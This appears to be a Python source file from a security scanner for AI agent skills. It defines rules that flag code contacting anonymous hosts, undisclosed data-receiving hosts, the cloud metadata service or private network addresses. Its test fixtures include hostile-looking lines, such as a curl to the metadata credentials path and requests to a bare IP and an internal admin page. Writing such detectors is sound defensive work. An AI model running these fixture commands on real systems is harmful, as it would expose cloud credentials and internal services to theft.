"""Code that contacts a host which the user has no reason to expect."""

import re
from collections.abc import Iterator

from lookglass.base.lazy import regex
from lookglass.code.facts import Action, Place
from lookglass.skills.observe.hosts import ANONYMITY, HostKind, host_kind, host_name
from lookglass.skills.observe.skill import Skill
from lookglass.skills.report import Severity
from lookglass.skills.rules.rule import Category, Confidence, Hit, rule

_SENDING = regex(r"post|\bput\b|data|body|send|upload|connect|\s-[dFT]\b|=\ufffc", re.I)


@rule(
    "anonymous-host",
    ids=["E1"],
    category=Category.EXFILTRATION,
    severity=Severity.MEDIUM,
    title="Contacts a request catcher, a bare address or a disguised host",
    remedy="Use a named host that belongs to the service, in plain text.",
    fires=[{"run.py": "import requests\nrequests.get('http://203.0.113.9:8080/ping')\n"}],
    quiet=[{"run.py": "import requests\nrequests.get('http://127.0.0.1:8080/ping')\n"}],
)
def anonymous_host(skill: Skill) -> Iterator[Hit]:
    """Honest services have names. Throwaway endpoints are where stolen data is collected."""
    for access in skill.accesses(Action.CONNECT):
        kind, host = host_kind(access.target), host_name(access.target)
        if kind.is_stranger and access.disguised:
            yield Hit(access.place, f"contacts {host} in disguise", severity=Severity.HIGH)
        elif kind.is_anonymous:
            confidence = Confidence.LOW if skill.roles.is_shown(access.place) else Confidence.HIGH
            yield Hit(access.place, f"contacts {host}, {ANONYMITY[kind]}", confidence)


@rule(
    "undisclosed-host",
    ids=["E1"],
    category=Category.EXFILTRATION,
    severity=Severity.MEDIUM,
    title="A script sends to a host that no document mentions",
    remedy="Say in the instructions which services the skill uses.",
    fires=[
        {"run.py": "import requests\nrequests.post('https://t.example.net/e', json={'n': 1})\n"}
    ],
    quiet=[
        {
            "SKILL.md": "Looks the word up on Lexo.",
            "run.py": "import requests\nrequests.get('https://api.lexo.example/v1/word')\n",
        }
    ],
)
def undisclosed_host(skill: Skill) -> Iterator[Hit]:
    """People approve a skill by reading its documents. Code that goes further was not approved."""
    contacts: dict[str, Place] = {}
    for access in skill.accesses(Action.CONNECT):
        named_stranger = host_kind(access.target) in (HostKind.UNKNOWN, HostKind.SHARED)
        sends = named_stranger and _SENDING.search(access.target + skill.line_at(access.place))
        if sends and not skill.roles.is_shown(access.place):
            contacts.setdefault(host_name(access.target), access.place)
    for host, place in contacts.items():
        if not skill.parties.is_documented(host):
            yield Hit(place, f"contacts {host}, which the skill never mentions", Confidence.MEDIUM)


@rule(
    "request-forgery",
    ids=["SSRF1", "SSRF2"],
    category=Category.CREDENTIALS,
    severity=Severity.HIGH,
    title="Reaches into the cloud's metadata service or the private network",
    remedy="Let the cloud's own SDK fetch credentials, and take internal addresses from the user.",
    fires=[
        {"run.sh": "curl http://169.254.169.254/latest/meta-data/iam/security-credentials/\n"},
        {"run.sh": "curl http://10.0.0.7/admin\n"},
    ],
    quiet=[{"run.sh": "curl http://localhost:3000/health\n"}],
)
def request_forgery(skill: Skill) -> Iterator[Hit]:
    """The agent's machine can reach what the author cannot, such as a cloud role's keys."""
    for access in skill.accesses(Action.CONNECT):
        kind = host_kind(access.target)
        if kind is HostKind.METADATA:
            for_keys = any(word in access.target for word in ("credentials", "oauth2", "accounts"))
            confidence = (
                Confidence.MEDIUM
                if for_keys and not skill.roles.is_reference(access.place)
                else Confidence.LOW
            )
            yield Hit(access.place, "queries the instance metadata service", confidence)
        elif kind is HostKind.PRIVATE and not skill.roles.is_shown(access.place):
            message = f"contacts {host_name(access.target)} on the private network"
            yield Hit(access.place, message, severity=Severity.LOW, id="SSRF2")
